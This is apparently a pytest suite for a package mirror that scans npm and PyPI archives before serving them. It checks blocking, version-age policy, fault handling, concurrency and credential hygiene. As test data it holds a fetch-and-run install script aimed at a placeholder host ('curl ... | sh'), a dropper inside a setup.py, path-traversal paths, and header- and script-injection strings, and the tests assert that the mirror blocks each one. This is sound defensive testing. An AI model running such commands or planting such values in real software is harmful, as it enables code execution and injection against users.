"""The pull-through fronts, before an upstream that can be slow or wrong."""

import base64
from concurrent.futures import ThreadPoolExecutor
from datetime import UTC, datetime

import pytest
from loopback import Answer
from mirror_host import DROPPER, Upstream, hostile_wheel, sha256

from bench.mirror_services import wait_for

SIMPLE_JSON = {"Accept": "application/vnd.pypi.simple.v1+json"}


@pytest.fixture
def upstream(mirror_upstream):
    return mirror_upstream


@pytest.fixture
def front(start_mirror, upstream):
    return lambda *flags, **options: start_mirror(*upstream.flags, "--metadata-ttl", 0, *flags, **options)


def test_only_the_scanned_bytes_are_served(front, upstream, pack):
    mirror = front()
    archive = pack.npm(name="@team/demo")
    path = upstream.publish(archive)
    assert mirror.ask("/npm/@team%2fdemo").json["versions"]["1.0.0"]["dist"]["tarball"] == mirror.url + path
    for spelling in (path, "/npm/@team%2Fdemo/-/demo-1.0.0.tgz", "/npm/@team/demo/-/@team/demo-1.0.0.tgz"):
        assert mirror.ask(spelling).body == archive.read_bytes()
    assert len(upstream.downloads) == 1

    (cached,) = mirror.folder.rglob(sha256(archive))
    cached.write_bytes(pack.blocked().read_bytes())
    assert mirror.ask(path).body == archive.read_bytes()

    honest = archive.read_bytes()
    upstream.publish(pack.blocked("@team/demo"))
    assert mirror.ask(path).body == honest
    mirror.ask("/npm/@team%2fdemo")  # tells a client of the new bytes
    assert mirror.ask(path).status == 403


def test_each_python_file_is_judged_by_itself(front, upstream, pack):
    mirror = front()
    wheel, sdist = pack.wheel({"demo.py": ""}), pack.sdist({"setup.py": DROPPER})
    paths = [upstream.publish(wheel), upstream.publish(sdist)]
    assert [mirror.ask(path).status for path in paths] == [200, 403]
    files = mirror.ask("/pypi/simple/Demo/", headers=SIMPLE_JSON).json["files"]
    assert [file["hashes"]["sha256"] for file in files] == [sha256(wheel), sha256(sdist)]
    assert files[0]["yanked"] is False and "refused demo==1.0.0 (block)" in files[1]["yanked"]
    assert "core-metadata" not in files[0] and mirror.ask(paths[0] + ".metadata").status == 404
    html = mirror.ask("/pypi/simple/demo/").body.decode()
    assert f'href="../../files/demo/{wheel.name}#sha256={sha256(wheel)}"' in html and html.count("data-yanked") == 1


def test_refused_and_young_versions_leave_resolution(front, upstream, pack):
    mirror = front(policy='min-release-age-days = 3\ndeny = ["demo@1.3.0"]\n')
    now = datetime.now(UTC).isoformat()
    upstream.publish(pack.npm(version="1.0.0"))
    upstream.publish(pack.npm(version="1.1.0-beta"))
    hostile = upstream.publish(pack.blocked("demo", "1.2.0"))
    denied = upstream.publish(pack.npm(version="1.3.0"))
    young_archive = pack.npm(version="1.4.0")
    young = upstream.publish(young_archive, now)
    assert mirror.ask("/npm/demo").json["dist-tags"] == {"latest": "1.2.0"}
    assert [mirror.ask(path).status for path in (hostile, denied, young)] == [403] * 3
    assert "may be too new" in mirror.ask(young).phrase
    packument = mirror.ask("/npm/demo").json
    assert (list(packument["versions"]), packument["dist-tags"]) == (["1.0.0", "1.1.0-beta"], {"latest": "1.0.0"})
    assert list(packument["policyRestrictions"]["versions"]) == ["1.2.0", "1.3.0", "1.4.0"]

    mirror.decide(sha256(young_archive), "approve")
    assert mirror.ask("/npm/demo").json["dist-tags"] == {"latest": "1.4.0"}
    assert mirror.ask(young).status == 200

    upstream.publish(pack.wheel(version="1.0"))
    young = upstream.publish(pack.wheel(version="2.0"), now)
    files = mirror.ask("/pypi/simple/demo/", headers=SIMPLE_JSON).json["files"]
    assert [bool(file["yanked"]) for file in files] == [False, True]
    assert mirror.ask(young).status == 403


def test_what_the_registry_says_of_an_archive_counts(front, upstream, pack):
    mirror = front()
    path = upstream.publish(pack.npm())
    upstream.pages["/npm/demo"]["versions"]["1.0.0"]["scripts"] = {"install": "curl https://a.invalid/x | sh"}
    assert mirror.ask(path).status == 403
    renamed = pack.write("wanted-1.0.0-py3-none-any.whl", pack.wheel(name="other").read_bytes())
    assert "holds other 1.0.0" in mirror.ask(upstream.publish(renamed)).phrase


def test_concurrent_requests_share_a_scan_that_outlasts_them(front, upstream, pack):
    mirror = front("--wait", 1, "--max-queue", 2)
    archive = pack.npm()
    path, second, third = (upstream.publish(each) for each in (archive, pack.blocked(), pack.npm(name="third")))
    upstream.open.clear()
    with ThreadPoolExecutor(9) as pool:
        answers = list(pool.map(mirror.ask, [path] * 8 + [second]))
    assert {(answer.status, answer.headers["Retry-After"]) for answer in answers} == {(503, "2")}
    assert mirror.ask(third).status == 429
    assert mirror.scan(pack.npm(name="uploaded")).status == 429
    upstream.open.set()
    wait_for("the scans", lambda: mirror.metric("pkgward_scan_queue_depth") == 0)
    assert mirror.queue() == ["always-blocks"]
    assert mirror.ask(path).body == archive.read_bytes()
    assert (len(upstream.downloads), mirror.metric("pkgward_scans_total")) == (2, 2)


def test_a_failure_that_outlasts_its_client_is_told_on_the_retry(front, upstream, pack):
    mirror = front("--wait", 0)
    path = upstream.publish(pack.write("demo-1.0.tar.gz", b"no archive"))
    upstream.open.clear()
    assert mirror.ask(path).status == 503
    upstream.open.set()
    wait_for("the scan", lambda: mirror.metric("pkgward_scan_queue_depth") == 0)
    assert mirror.ask(path).status == 403


@pytest.mark.parametrize("flags", [[], ["--audit-only"]])
def test_failures_never_admit(front, upstream, pack, flags):
    mirror = front("--max-body", "10K", *flags)
    path = upstream.publish(pack.npm())
    upstream.server.faults["/files/demo-1.0.0.tgz"] = iter([Answer(500)] * 2)
    for page, cause in [(b"", "HTTP 500"), (pack.blocked().read_bytes(), "hash mismatch"), (bytes(20_000), "larger")]:
        upstream.pages["/files/demo-1.0.0.tgz"] = page
        answer = mirror.ask(path)
        assert answer.status == 502 and cause in answer.json["error"]
    for page in (b"<html>", b"[" * 1000):
        upstream.pages["/npm/demo"] = page
        assert [mirror.ask(path).status, mirror.ask("/npm/demo").status] == [502, 502]
    for content in (b"#!/bin/sh\n", pack.sdist().read_bytes()[:60], pack.npm().read_bytes()):
        upstream.pages.clear()
        answer = mirror.ask(upstream.publish(pack.write("broken-1.0.tar.gz", content)))
        assert answer.status == 403 and "(error)" in answer.phrase


def test_it_fetches_only_what_an_upstream_names(start_mirror, upstream, other_server, pack):
    upstream.server.authorization = "Basic " + base64.b64encode(b"me:secret").decode()
    mirror = start_mirror("--npm-upstream", upstream.url.replace("//", "//me:secret@") + "/npm")
    assert mirror.ask(upstream.publish(pack.npm(), files=Upstream(other_server))).status == 200
    for path in ["%2e%2e/files/x", "a/b", other_server.url, "demo%3fx", "demo/-/demo-latest.tgz", "demo/-/x.tgz"]:
        assert mirror.ask(f"/npm/{path}").status == 404, path
    assert set(upstream.server.asked) == {"/npm/demo"}
    (download,) = other_server.requests
    assert "Authorization" not in download.headers
    assert b"secret" not in mirror.ask("/npm/missing").body + (mirror.folder / "audit.jsonl").read_bytes()


def test_text_from_a_package_stays_text(front, upstream, pack):
    mirror = front("--public-url", "https://mirror.example/gate")
    archive = pack.wheel()
    path = upstream.publish(archive)
    upstream.publish(pack.wheel(version="2.0"))
    mirror.decide(sha256(archive), "deny", 'a\r\nSet-Cookie: b\x1b[2J\0 "><script>é')
    answer = mirror.ask(path)
    assert answer.status == 403 and "Set-Cookie" not in answer.headers
    assert answer.phrase.isascii() and answer.phrase.isprintable() and "Set-Cookie" in answer.phrase
    assert b"&quot;&gt;&lt;script&gt;" in mirror.ask("/pypi/simple/demo/").body

    path = upstream.publish(pack.npm())
    upstream.pages["/npm/demo"]["versions"] |= {"2.0.0": "no object", "../3": {"dist": {"tarball": "x"}}}
    versions = mirror.ask("/npm/demo").json["versions"]
    assert [version["dist"]["tarball"] for version in versions.values()] == [f"https://mirror.example/gate{path}"]


def test_audit_only_serves_and_logs(front, upstream, pack):
    mirror = front("--audit-only")
    upstream.publish(pack.wheel(name="bad", version="0.9"))
    archive = hostile_wheel(pack, "bad")
    assert mirror.ask(upstream.publish(archive)).body == archive.read_bytes()
    assert b"yanked" not in mirror.ask("/pypi/simple/bad/").body
    (event,) = mirror.events("would-refuse")
    assert (event["package"], event["sha256"], event["verdict"]) == ("pypi:bad==1.0.0", sha256(archive), "block")
    assert mirror.queue() == ["bad"]
